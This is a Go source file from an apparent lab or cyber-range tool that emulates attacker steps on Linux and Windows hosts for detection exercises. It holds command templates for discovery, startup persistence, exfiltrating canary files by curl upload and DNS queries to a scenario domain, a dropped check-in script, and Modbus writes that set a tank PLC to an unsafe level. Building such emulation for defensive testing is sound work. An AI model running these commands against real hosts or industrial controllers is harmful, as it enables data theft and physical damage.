package intruder

import (
	"net/netip"
	"strconv"
	"strings"

	"labctl.invalid/labctl.git/inventory"
)

const (
	modbusPort = 502
	// The tank's safe band is 20 to 80 percent.
	unsafeSetpoint = 95
	safeSetpoint   = 55
)

// system is how steps are taken on one operating system.
//
// A step is typed into a shell, so telemetry shows the programs that it starts
// and nothing of labctl's. If it works it leaves an empty file as a receipt,
// which still says so when containment has cut the connection.
type system struct {
	shell string // reads statements from its standard input, in the user's home folder
	frame string // what is typed, around a {step}
	steps map[inventory.Action]string

	checkin            string // the line with which a dropped script calls its domain
	canaries, receipts string // folders

	// The administrator runs these, the second with a path after it.
	printHostKey, exists []string
}

func systemOf(host *inventory.Host) *system {
	if host.OS.Windows() {
		return &windows
	}
	return &linux
}

// Turning ids into names asks the directory, which on an isolated host takes a
// minute to fail. So these steps print numbers.
var linux = system{
	shell:        "exec bash",
	frame:        "{ {step}; } </dev/null && : >{receipt}\n",
	checkin:      "curl -fsS --max-time 5 http://{domain}/checkin",
	canaries:     "/srv/restricted/",
	receipts:     "/dev/shm/",
	printHostKey: []string{"cat", "/etc/ssh/ssh_host_ed25519_key.pub"},
	exists:       []string{"test", "-e"},
	steps: map[inventory.Action]string{
		inventory.ActionRunScript: `mkdir -p Downloads && printf '%s\n' '#!/bin/sh' '{checkin}' 'id -u' hostname >"$HOME/Downloads/{file}.sh" && ` +
			`sh "$HOME/Downloads/{file}.sh"`,
		inventory.ActionLogon:    `hostname`,
		inventory.ActionMove:     `hostname`,
		inventory.ActionDiscover: `timeout 5 getent group "domain admins"; id -u; ip neigh; uname -a`,
		inventory.ActionPersist: `mkdir -p .config/autostart && ` +
			`printf '%s\n' '[Desktop Entry]' Type=Application Name={file} Exec=/bin/true >"$HOME/.config/autostart/{file}.desktop"`,
		inventory.ActionRead:          `cat {canary}`,
		inventory.ActionStage:         `tar --numeric-owner -czf /tmp/{file}.tgz {canary}`,
		inventory.ActionExfiltrate:    `curl -fsS --max-time 15 --upload-file {canary} http://{domain}/upload`,
		inventory.ActionExfiltrateDNS: `getent hosts "$(od -An -tx1 -N16 {canary} | tr -d ' ').{domain}"`,
		inventory.ActionSetPLC:        `/usr/local/bin/labctl-guest modbus write {plc} 0 {setpoint}`,
		inventory.ActionAdjustPLC:     `/usr/local/bin/labctl-guest modbus write {plc} 0 {setpoint}`,
		inventory.ActionReadPLC:       `/usr/local/bin/labctl-guest modbus read {plc} 0`,
		inventory.ActionBrowse:        `curl -fsS --max-time 15 http://{domain}/`,
		inventory.ActionWork:          `date >>notes.txt && wc -l notes.txt && ls`,
		inventory.ActionBackup:        `date >>notes.txt && tar --numeric-owner -czf "$HOME/backup.tgz" notes.txt`,
		inventory.ActionCheckHealth:   `uptime && df -h /`,
	},
}

var windows = system{
	shell: "powershell.exe -NoProfile -NonInteractive -Command -",
	frame: `try { {step}; if ($LASTEXITCODE) { exit $LASTEXITCODE }; [IO.File]::WriteAllText('{receipt}', ''); exit 0 } ` +
		`catch { [Console]::Error.WriteLine($_); exit 1 }` + "\n",
	checkin:      "curl.exe -fsS --max-time 5 http://{domain}/checkin",
	canaries:     `C:\Restricted\`,
	receipts:     `C:\Windows\Temp\`,
	printHostKey: []string{"cmd.exe", "/c", "type", `C:\ProgramData\ssh\ssh_host_ed25519_key.pub`},
	exists:       []string{"cmd.exe", "/c", "type"},
	steps: map[inventory.Action]string{
		inventory.ActionRunScript: `New-Item -Force Downloads/{file}.ps1 -Value ('{checkin}', 'whoami.exe', 'hostname.exe' | Out-String) -ErrorAction Stop; ` +
			`powershell.exe -NoProfile -InputFormat None -ExecutionPolicy RemoteSigned -File (Convert-Path Downloads/{file}.ps1)`,
		inventory.ActionLogon:      `hostname.exe`,
		inventory.ActionMove:       `hostname.exe`,
		inventory.ActionDiscover:   `net.exe group 'Domain Admins' /domain; arp.exe -a; whoami.exe /groups`,
		inventory.ActionPersist:    `New-Item -Force 'AppData/Roaming/Microsoft/Windows/Start Menu/Programs/Startup/{file}.cmd' -Value '@exit' -ErrorAction Stop`,
		inventory.ActionRead:       `cmd.exe /c type {canary}`,
		inventory.ActionStage:      `tar.exe -czf AppData/Local/Temp/{file}.tgz {canary}`,
		inventory.ActionExfiltrate: `curl.exe -fsS --max-time 15 --upload-file {canary} http://{domain}/upload`,
		inventory.ActionExfiltrateDNS: `Resolve-DnsName -Type A -DnsOnly -ErrorAction Stop ` +
			`((Get-Content {canary} -Raw -ErrorAction Stop).Substring(0, 32) + '.{domain}')`,
		inventory.ActionSetPLC:      windowsModbus("6", "{setpoint}"),
		inventory.ActionAdjustPLC:   windowsModbus("6", "{setpoint}"),
		inventory.ActionReadPLC:     windowsModbus("3", "1"),
		inventory.ActionBrowse:      `curl.exe -fsS --max-time 15 http://{domain}/`,
		inventory.ActionWork:        `Get-Date | Add-Content notes.txt -ErrorAction Stop; Get-ChildItem`,
		inventory.ActionBackup:      `Get-Date | Add-Content notes.txt -ErrorAction Stop; tar.exe -czf backup.tgz notes.txt`,
		inventory.ActionCheckHealth: `Get-PSDrive -PSProvider FileSystem`,
	},
}

// windowsModbus sends one request for holding register 0, and fails unless
// the PLC answers with the same function code. Windows has no Modbus client.
func windowsModbus(function, argument string) string {
	return `[Net.Sockets.TcpClient]$plc = [Net.Sockets.TcpClient]::new(); ` +
		`if (-not $plc.ConnectAsync('{plc}', 502).Wait(3000)) { throw 'the PLC does not answer' }; ` +
		`[IO.Stream]$stream = $plc.GetStream(); $stream.ReadTimeout = 3000; ` +
		`$stream.Write([byte[]](0, 1, 0, 0, 0, 6, 1, ` + function + `, 0, 0, 0, ` + argument + `), 0, 12); ` +
		`[byte[]]$reply = [IO.BinaryReader]::new($stream).ReadBytes(8); ` +
		`if ($reply[7] -ne ` + function + `) { throw 'the PLC refused the request' }`
}

// input returns what is typed for a step. Its names need no quoting, since a
// scenario that loads has only letters, digits, '.', '_' and '-' in them.
func (s *system) input(step inventory.ScenarioStep, plc netip.Addr, receipt string) string {
	setpoint, checkin := safeSetpoint, ""
	if step.Do == inventory.ActionSetPLC {
		setpoint = unsafeSetpoint
	}
	if step.Domain != "" {
		checkin = strings.Replace(s.checkin, "{domain}", step.Domain, 1)
	}
	names := strings.NewReplacer("{file}", step.File, "{canary}", s.canaries+step.File, "{domain}", step.Domain,
		"{checkin}", checkin, "{plc}", plc.String(), "{setpoint}", strconv.Itoa(setpoint), "{receipt}", receipt)
	return names.Replace(strings.Replace(s.frame, "{step}", s.steps[step.Do], 1))
}
